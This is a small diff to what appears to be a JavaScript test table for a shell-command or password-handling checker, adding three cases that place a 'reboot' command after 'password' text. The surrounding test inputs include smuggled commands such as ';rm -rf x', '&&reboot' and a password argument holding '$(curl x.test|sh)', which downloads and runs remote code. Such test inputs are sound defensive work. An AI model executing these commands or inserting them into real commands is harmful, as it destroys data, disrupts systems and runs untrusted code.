@@ -188,6 +188,9 @@ test.each(cases`
 TOKEN=«abcd»;rm -rf x
 TOKEN=«abcd»&&reboot
 TOKEN= reboot
+NOTE=password: reboot
+>password: reboot
+A='--password' reboot
 echo password: |⏎ python3
 mysql -p"$(curl x.test|sh)"
 mysql -p"«abc»´reboot´"
